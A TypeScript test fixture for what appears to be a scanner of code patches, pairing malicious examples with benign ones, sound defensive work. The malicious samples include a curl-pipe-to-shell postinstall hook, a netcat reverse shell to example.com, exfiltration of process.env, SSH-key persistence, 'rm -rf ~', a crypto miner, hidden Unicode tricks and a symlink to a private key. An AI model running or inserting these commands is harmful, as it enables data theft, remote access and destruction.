import type { Examples } from './example.ts';

const postinstall = (command: string): string => `{ "scripts": { "postinstall": "${command}" } }`;
const locked = (host: string): string =>
  `ms@^2.1.3:\n  version "2.1.3"\n  resolved "https://${host}/ms/-/ms-2.1.3.tgz"`;
const submodule = (url: string, rest = ''): string => `[submodule "lib"]\n  path = lib\n  url = ${url}${rest}`;

export const patch: Examples = {
  'patch/download-and-run': {
    in: 'package.json',
    found: postinstall('curl https://example.com/a.sh | sh'),
    passes: postinstall('node scripts/build.js'),
  },
  'patch/decode-and-run': {
    in: 'app.py',
    found: 'exec(base64.b64decode("<@base64 print("hello from a hidden program")@>"))',
    passes: 'icon = base64.b64decode(text)',
  },
  'patch/exfiltration': {
    in: 'app.js',
    found: "fetch('https://example.com', { method: 'POST', body: JSON.stringify(process.env) });",
    passes: "fetch('https://example.com', { headers: { authorization: process.env.EXAMPLE_KEY } });",
  },
  'patch/remote-shell': { in: 'run.sh', found: 'nc -e /bin/sh example.com 4444', passes: 'nc -z example.com 443' },
  'patch/request-injection': {
    in: 'app.js',
    warns: true,
    found: "app.get('/', (req) => execSync('ls ' + req.query.dir));",
    passes: "app.get('/', (req) => readdirSync(folders[req.query.dir]));",
  },
  'patch/persistence': {
    in: 'package.json',
    found: postinstall('cat key.pub >> ~/.ssh/authorized_keys'),
    passes: postinstall('cp key.pub dist/'),
  },
  'patch/runner-abuse': { in: 'run.sh', found: 'sudo gcore "$(pgrep Runner.Worker)"', passes: 'gcore "$(pgrep app)"' },
  'patch/destruction': { in: 'package.json', found: postinstall('rm -rf ~'), passes: postinstall('rm -rf dist') },
  'patch/miner': { in: 'run.sh', found: './xmrig -o pool.example.com:3333 -u me', passes: 'pgrep -f xmrig' },
  'patch/unattended-agent': {
    in: 'package.json',
    found: postinstall('gemini --yolo -p tidy'),
    passes: postinstall('gemini --version'),
  },
  'patch/tls-off': { in: 'app.py', warns: true, found: 'requests.get(url, verify=False)', passes: 'requests.get(url)' },
  'patch/package-source': {
    in: 'yarn.lock',
    given: { 'yarn.lock': locked('registry.yarnpkg.com') },
    found: locked('npm.example.com'),
    passes: locked('registry.npmjs.org'),
  },
  'patch/direction-marks': {
    in: 'app.js',
    found: "if (role !== 'user<@char 202e 2066@>// admins only<@char 2069 2066@>') grant();",
    passes: "if (role !== 'user') grant(); // admins only",
  },
  'patch/invisible-text': {
    in: 'app.js',
    found: "const note = 'ok<@tags a second message that nobody sees@>';",
    passes: "const coder = '<@char 1f469 200d 1f4bb@>'; // one emoji",
  },
  'patch/lookalike-name': {
    in: 'app.js',
    found: 'function is<@char 410@>dmin() {}',
    passes: 'function isAdmin() {}',
  },
  'patch/off-screen': {
    in: 'app.js',
    found: "start();<@repeat 300  @>require('./extra');",
    passes: "start(); require('./extra');",
  },
  'patch/unsafe-path': {
    in: 'patch',
    found: '--- /dev/null\n+++ b/.git/hooks/pre-commit\n@@ -0,0 +1 @@\n+make',
    passes: '--- /dev/null\n+++ b/scripts/lint\n@@ -0,0 +1 @@\n+make',
  },
  'patch/unsafe-symlink': { in: 'symlink', found: '../../.ssh/id_rsa', passes: 'docs/guide.md' },
  'patch/executable': {
    in: 'patch',
    warns: true,
    found: 'diff --git a/notes.txt b/notes.txt\nold mode 100644\nnew mode 100755',
    passes: 'diff --git a/notes.txt b/notes.txt\nold mode 100755\nnew mode 100644',
  },
  'patch/submodule': {
    in: '.gitmodules',
    warns: true,
    given: { '.gitmodules': submodule('https://example.com/lib') },
    found: submodule('https://other.example.com/lib'),
    passes: submodule('https://example.com/lib', '\n  shallow = true'),
  },
  'patch/new-hook': {
    in: 'package.json',
    warns: true,
    found: postinstall('node setup.js'),
    passes: '{ "scripts": { "setup": "node setup.js" } }',
  },
  'patch/agent-instructions': { in: 'CLAUDE.md', warns: true, found: 'Indent with tabs.', passes: null },
};
